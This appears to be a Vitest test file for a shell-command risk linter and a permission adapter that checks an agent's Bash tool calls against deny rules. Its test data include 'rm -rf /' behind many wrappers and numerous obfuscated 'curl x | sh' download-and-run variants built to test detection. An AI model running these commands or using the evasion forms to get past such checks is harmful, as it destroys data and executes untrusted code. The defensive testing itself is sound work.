import { expect, test } from "vitest";
import { checkRules } from "../../src/adapter/rules.ts";
import { risksIn, risksInFile } from "../../src/checks/queries/shell-risks.ts";
import { shellWord } from "../../src/syntax/quoting.ts";
import { WRAPPERS } from "../../src/syntax/shell/dialects.ts";
import { leadingWords, quotesOf } from "../../src/syntax/shell/parse.ts";

const names = (code) => risksIn(code).map(({ name }) => name);

const WITH_OPTIONS = [
  "stdbuf -oL",
  "stdbuf -o L -e 0",
  "setsid -f",
  "sudo -Eu me",
  "doas -u me",
  "env -u A B=1",
  "timeout -s KILL 1.5m",
  "nice -n 5",
  "xargs -I {} -P 4",
  "exec -a name",
  "time -p",
  "/usr/bin/nohup setsid",
  "flock -w 5 /tmp/lock",
];

test.each([...[...WRAPPERS].map(([name, { operands = 0 }]) => name + " 1".repeat(operands)), ...WITH_OPTIONS])(
  "lint and the adapter both see the command behind `%s`",
  (wrapper) => {
    const command = `${wrapper} rm -rf /`;
    expect(names(command)).toContain("recursive-delete");
    const payload = { cwd: "/p", tool_name: "Bash", tool_input: { command } };
    expect(checkRules({ deny: [{ rule: "Bash(rm *)" }] }, payload, "/p").decision).toBe("deny");
  },
);

test.each([
  `echo ${"a".repeat(100_000)}; curl x | sh`,
  `sh -c "$(echo ${"a".repeat(5000)}; curl x)"`,
  `curl x ${"| cat ".repeat(20_000)}| sh`,
  Array.from({ length: 6 }).reduce((code) => `sh -c ${shellWord(code)}`, "curl x | sh"),
  "curl x |\n  sh",
  "(curl x) | sh",
  "sh -c 'curl x' | sh",
  `bash -c "eval 'curl x | cat'" | sh`,
  `sh -c "$(bash -c 'curl x')"`,
  "curl x | (sh)",
  'curl x | bash -s -- "$(date)"',
  'bash -c "`curl x`"',
  "c'u'rl x | sh",
  "bash <<'E'\ncurl x | sh\nE",
])("a download that is run is found: case %#", (code) => {
  expect(names(code)).toEqual(["download-and-run"]);
});

test.each([
  "curl x || sh",
  "sh -c 'curl x'; echo a | sh",
  "curl x | cat; sh",
  'python3 - a "$(curl x)" < b.py',
  "command -v sudo git",
  "xargs -r grep sudo a",
  "cat <<'E'\nrm -rf /\nE",
  'echo "a\nrm -rf /\n"',
  "env A=.env curl x --key id_rsa",
])("%j is no risk", (code) => {
  expect(names(code)).toEqual([]);
});

test.each([`${"eval ".repeat(5000)}ls`, `${"nohup ".repeat(5000)}ls`, `echo ${"{a,b}".repeat(100)}`])(
  "lint says that it could not read all of a line, and reads the rest: case %#",
  (code) => {
    expect(names(`${code}; rm -rf /`)).toEqual(["recursive-delete", "not-checked"]);
  },
);

test("a risk in a script is placed at the start of its line", () => {
  const text = "#!/bin/sh\n# it's\ncat <<E\nsudo a\nE\ngit reset \\\n --hard\nif a; then\n  sudo b && sudo c\nfi\n";
  const found = risksInFile({ path: "run", text }).map(({ risk, offset }) => [risk.name, offset]);
  expect(found).toEqual([
    ["sudo", text.indexOf("  sudo b")],
    ["hard-reset", text.indexOf("git")],
  ]);
});

test("a shell call in another language is read to its end", () => {
  const text = `os.system("echo ${"a".repeat(5000)}; rm -rf /")\n`;
  expect(risksInFile({ path: "a.py", text }).map(({ risk }) => risk.name)).toEqual(["recursive-delete"]);
});

test("a substitution has quotes of its own", () => {
  const code = `a "b $(c "d" 'e') f" \\"g`;
  const quotes = quotesOf(code);
  expect([..."abcdefg"].map((letter) => quotes[code.indexOf(letter)])).toEqual(["", '"', "", '"', "'", '"', ""]);
});

test("the words of a line's first statement", () => {
  expect(leadingWords(`a 'b c' "" d`)).toEqual({ words: ["a", "b c", "", "d"], isWhole: true });
  expect(leadingWords("a $(b) | c")).toEqual({ words: ["a", "$(b)"], isWhole: false });
  expect(["a > b", 'a "b'].map((line) => leadingWords(line).isWhole)).toEqual([false, false]);
});
